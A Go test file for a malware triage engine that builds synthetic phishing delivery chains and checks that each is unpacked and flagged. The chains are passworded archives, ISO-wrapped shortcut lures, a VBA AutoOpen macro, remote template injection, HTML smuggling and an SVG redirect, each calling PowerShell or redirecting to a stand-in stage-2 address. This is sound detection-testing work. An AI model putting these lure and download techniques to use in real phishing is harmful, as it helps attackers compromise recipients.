package triage

import (
	"crypto/sha256"
	"encoding/base64"
	"fmt"
	"io"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"glovebox/engines/triage/internal/fixture"
	"glovebox/engines/triage/report"
)

const finalAddress = "http://203.0.113.9/stage2"

func file(name string, content []byte) fixture.File { return fixture.File{Name: name, Bytes: content} }

// packed has a real program put f in a container named "out.x".
func packed(t *testing.T, f fixture.File, pkg string, argv ...string) []byte {
	dir := t.TempDir()
	if err := os.MkdirAll(filepath.Dir(filepath.Join(dir, "in", f.Name)), 0o755); err != nil {
		t.Fatal(err)
	}
	write(t, dir, "in/"+f.Name, f.Bytes)
	tool(t, dir+"/in", pkg, argv...)
	return read(t, filepath.Join(dir, "out.x"))
}

func disc(t *testing.T, f fixture.File, options ...string) []byte {
	return packed(t, f, "genisoimage", slices.Concat([]string{"genisoimage", "-quiet", "-o", "../out.x"}, options, []string{"."})...)
}

func lure() fixture.File {
	return file("Invoice.pdf.lnk", fixture.Shortcut(`C:\Windows\System32\cmd.exe`, "/c powershell "+fixture.Encoded(finalAddress), `C:\edge.exe`))
}

func TestDeliveryChainsGiveTheFinalAddress(t *testing.T) {
	script := file("run.js", []byte("WScript.Echo('"+finalAddress+"');"))
	macro := "Sub AutoOpen()\r\n  Shell \"powershell " + fixture.Encoded(finalAddress) + "\"\r\nEnd Sub\r\n"
	template := `<Relationship Id="r" Type="x/attachedTemplate" Target="` + finalAddress + `" TargetMode="External"/>`
	smuggler := `<html><script>var b = new Blob([atob("` + base64.StdEncoding.EncodeToString(fixture.Zip(script)) +
		`")]); a.href = URL.createObjectURL(b); a.download = "Scan.zip"; a.click()</script>`
	for name, c := range map[string]struct {
		sample        func(t *testing.T) []byte
		chain, reason string
	}{
		"mail, passworded ZIP, ISO, shortcut": {func(t *testing.T) []byte {
			locked := packed(t, file("Invoice.iso", disc(t, lure(), "-J")), "zip", "zip", "-q", "-P", "Tx-4471", "../out.x", "Invoice.iso")
			return fixture.Mail("Your invoice is attached. The password is Tx-4471.", file("Invoice.zip", locked))
		}, "body.txt Invoice.zip Invoice.iso Invoice.pdf.lnk command-line.cmd encoded-command-1.ps1", "double extension"},
		"Outlook, attached mail, 7z, document, macro": {func(t *testing.T) []byte {
			document := fixture.Word("", "", file("word/vbaProject.bin", fixture.Compound(fixture.VBA("", macro)...)))
			locked := packed(t, file("Order.docm", document), "p7zip-full", "7z", "a", "-t7z", "-mhe=on", "-psommer", "../out.x", "Order.docm")
			inner := "__attach_version1.0_#00000000/__substg1.0_3701000D/"
			attachment := inner + "__attach_version1.0_#00000000/"
			return fixture.Outlook(fixture.Property("", "1000", "Is this real?"), file(inner+"__properties_version1.0", make([]byte, 24)),
				fixture.Property(inner, "0037", "Order"), fixture.Property(inner, "1000", "Das Kennwort lautet: sommer"),
				fixture.Property(attachment, "3707", "Order.7z"), file(attachment+"__substg1.0_37010102", locked))
		}, "body.txt attached.eml body.txt Order.7z Order.docm word/vbaProject.bin Module1.vba encoded-command-1.ps1", "runs unasked"},
		"mail, page, smuggled ZIP, script": {func(*testing.T) []byte {
			return fixture.Mail("See the scan.", file("Scan.html", []byte(smuggler)))
		}, "body.txt Scan.html base64-1.zip run.js", "saves a file"},
		"mail, PDF, document, template": {func(*testing.T) []byte {
			return fixture.Mail("Please sign.", file("Contract.pdf", fixture.PDF("<</Names<</EmbeddedFiles<</Names[(a) 2 0 R]>>>>>>",
				"<</F(Contract.docx) /EF<</F 3 0 R>>>>", fixture.Deflated("", fixture.Word("", template)))))
		}, "body.txt Contract.pdf Contract.docx", "loads its template"},
		"mail, RTF, embedded script": {func(*testing.T) []byte {
			return fixture.Mail("Quote attached.", file("Quote.doc", fixture.RTF(script)))
		}, "body.txt Quote.doc run.js", "loads an embedded object"},
		"mail, SVG, redirect": {func(*testing.T) []byte {
			return fixture.Mail("You have a voice message.", file("Play.svg", []byte(`<svg><script><![CDATA[ location.href = atob("`+
				base64.StdEncoding.EncodeToString([]byte(finalAddress))+`") ]]></script></svg>`)))
		}, "body.txt Play.svg", "sends its reader on"},
	} {
		t.Run(name, func(t *testing.T) {
			sample, kept := c.sample(t), map[string][]byte{}
			e := engine(t, Options{Keep: func(c *report.Child, content io.Reader) (err error) {
				kept[c.Ref], err = io.ReadAll(content)
				return err
			}})
			tree := examineWith(t, e, sample)
			names := strings.Fields(each(tree.Children, func(c report.Child) string { return c.Path }))
			names = slices.DeleteFunc(names, func(name string) bool { return strings.HasSuffix(name, ".xml") || strings.HasSuffix(name, ".rels") })
			equal(t, "chain", strings.Join(names, " "), c.chain)
			equal(t, "gaps", gaps(tree), "")
			equal(t, "level", tree.Assessment.Level, report.Suspicious)
			if reasons := each(tree.All(), func(f *report.File) string { return fmt.Sprint(f.Assessment.Reasons) }); !strings.Contains(reasons, c.reason) {
				t.Errorf("no reason has %q: %s", c.reason, reasons)
			}
			if found := each(tree.All(), values); !slices.Contains(strings.Fields(found), finalAddress) {
				t.Errorf("the final address is not among %s", found)
			}
			kept[tree.Ref] = sample
			reopenAll(t, e, tree, kept)
		})
	}
}

// reopenAll checks that each child can be had again: from known, which has those that were kept, or from its parent.
func reopenAll(t *testing.T, e *Engine, tree *report.Tree, known map[string][]byte) {
	for _, c := range tree.Children {
		if !c.Origin.NeedsPassword() {
			r, err := e.Open(t.Context(), opened(t, known[c.Parent]), c.Origin, c.Size)
			if err == nil {
				known[c.Ref], err = io.ReadAll(r)
			}
			if err != nil {
				t.Fatalf("%s: %v", c.Path, err)
			}
		}
		equal(t, c.Path, fmt.Sprintf("sha256:%x", sha256.Sum256(known[c.Ref])), c.Ref)
	}
}

func TestEveryTreeOfADiscImageIsRead(t *testing.T) {
	f := file("My Documents/Long name é.txt", []byte(finalAddress))
	for options, want := range map[string]string{"-iso-level 1": "MY_DOCUM/LONG_NAM.TXT", "-J": f.Name, "-R": f.Name, "-udf": f.Name, "-J -R -udf": f.Name, "-J -hide-joliet *.txt": "MY_DOCUM/LONG_NAM.TXT"} {
		image := disc(t, f, strings.Fields("-input-charset utf-8 "+options)...)
		tree := examine(t, image)
		equal(t, options, contents(tree)+gaps(tree), ">"+want+":text")
		equal(t, options+", cut short", gaps(examine(t, image[:tree.Children[0].Origin.Offset+5])), "damaged")
	}
}
